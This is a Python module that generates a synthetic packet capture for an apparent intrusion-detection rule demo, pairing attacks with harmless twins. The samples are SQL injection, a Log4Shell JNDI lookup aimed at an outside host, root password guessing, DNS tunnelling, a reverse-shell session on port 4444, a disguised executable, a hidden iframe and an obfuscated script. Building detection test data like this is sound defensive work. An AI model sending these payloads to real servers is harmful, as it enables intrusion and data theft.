"""The demo's traffic: small attacks, their harmless twins, and one large download.

The site is in 10.0.0.0/8, which is part of the default $HOME_NET. The outside world has the
addresses and names that are reserved for documentation.
"""

from collections.abc import Iterator
from pathlib import Path

from demo.messages import dns_query, http_request, http_response, tls_client_hello
from demo.packets import Endpoint, Message, Side, tcp_flow, udp_flow, write_pcap
from demo.webtext import web_text

RULES = Path(__file__).with_name("demo.rules")

_HIDDEN_FRAME = b'\n<iframe src="https://ads.example.net/x" width="0" height="0"></iframe>\n'
_OBFUSCATED_SCRIPT = b"\n<script>eval(atob('YWxlcnQoMSk='))</script>\n"


def write_capture(path: Path, download_size: int) -> None:
    write_pcap(path, _frames(download_size))


def download(body: bytes) -> Iterator[bytes]:
    """One connection that carries one response."""
    exchange = http_request(b"/archive.html"), http_response(body)
    return _http("10.0.0.23:40100", "198.51.100.80:80", exchange)


def _frames(download_size: int) -> Iterator[bytes]:
    yield from _attacks_on_the_web_server()
    yield from _infected_workstation()
    yield from _healthy_workstation()
    text = web_text(download_size)
    half = download_size // 2
    yield from download(b"".join((text[:half], _HIDDEN_FRAME, text[half:], _OBFUSCATED_SCRIPT)))


def _attacks_on_the_web_server() -> Iterator[bytes]:
    server, page = "10.0.0.80:80", http_response(b"<p>Nothing found.</p>")
    injection = http_request(b"/items?id=1%20%55NION%20%53ELECT%20name%20FROM%20users")
    yield from _http("203.0.113.5:50001", server, (injection, page))
    lookup = http_request(b"/", agent=b"${jndi:ldap://203.0.113.6/a}")
    yield from _http("203.0.113.6:50002", server, (lookup, page))
    guesses = [(http_request(b"/login", body=b"user=root&password=%d" % n), page) for n in range(8)]
    yield from _http("203.0.113.7:50003", server, *guesses)
    yield from _http("192.0.2.10:50004", server, *guesses[:2])


def _infected_workstation() -> Iterator[bytes]:
    picture = http_request(b"/logo.png"), http_response(b"\x7fELF" + bytes(60), b"image/png")
    yield from _http("10.0.0.66:40001", "198.51.100.9:80", picture)
    yield from _dns("10.0.0.66:40002", b"eu.command.example")
    yield from _dns("10.0.0.66:40003", b"the quarterly figures".hex().encode() + b".tunnel.example")
    yield from _tcp("10.0.0.66:40004", "198.51.100.10:443", tls_client_hello(b"login.bank.example"))
    yield from _tcp("10.0.0.66:40005", "203.0.113.9:4444", b"$ id\nuid=0(ro", b"ot) gid=0(root)\n")


def _healthy_workstation() -> Iterator[bytes]:
    program = http_request(b"/tool"), http_response(b"\x7fELF" + bytes(60), b"application/x-elf")
    yield from _http("10.0.0.23:40001", "198.51.100.20:80", program)
    yield from _dns("10.0.0.23:40002", b"telecommand.example")
    yield from _tcp("10.0.0.23:40003", "198.51.100.21:443", tls_client_hello(b"www.bank.example"))


def _http(client: str, server: str, *exchanges: tuple[bytes, bytes]) -> Iterator[bytes]:
    messages = (Message(side, exchange[side]) for exchange in exchanges for side in Side)
    return tcp_flow(Endpoint.parse(client), Endpoint.parse(server), messages)


def _tcp(client: str, server: str, *segments: bytes) -> Iterator[bytes]:
    messages = (Message(Side.CLIENT, segment) for segment in segments)
    return tcp_flow(Endpoint.parse(client), Endpoint.parse(server), messages)


def _dns(client: str, name: bytes) -> Iterator[bytes]:
    query = Message(Side.CLIENT, dns_query(name))
    return udp_flow(Endpoint.parse(client), Endpoint.parse("192.0.2.53:53"), [query])
